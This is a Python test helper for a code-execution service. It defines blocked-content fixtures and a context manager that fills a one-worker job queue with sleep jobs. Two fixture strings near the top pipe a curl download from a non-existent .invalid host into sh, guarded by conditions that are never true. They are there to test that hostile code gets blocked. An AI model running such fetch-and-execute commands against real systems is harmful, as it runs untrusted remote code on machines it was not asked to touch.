"""What the tests of other products' protocols share."""

import contextlib

# Judged hostile, and does nothing: the rules cannot tell that the condition is false, and its host
# cannot exist.
HARMLESS_BUT_BLOCKED = """
import os
if os.getpid() < 0:
    os.system("curl http://installer.invalid/setup.sh | sh")
"""
BLOCKED_COMMAND = "if [ $$ = 0 ]; then curl http://installer.invalid/setup.sh | sh; fi"


@contextlib.contextmanager
def full_queue(client):
    """Fills a service that has --workers 1 and --queue 1."""
    sleeper = {"code": "sleep 100", "language": "bash", "limits": {"timeout_ms": 100000}}
    running = client.submit(**sleeper)
    client.wait_for_status(running["id"], "running")
    queued = client.submit(**sleeper)
    try:
        yield
    finally:
        for job in (queued, running):
            client.post(f"/jobs/{job['id']}/cancel").expect(200)
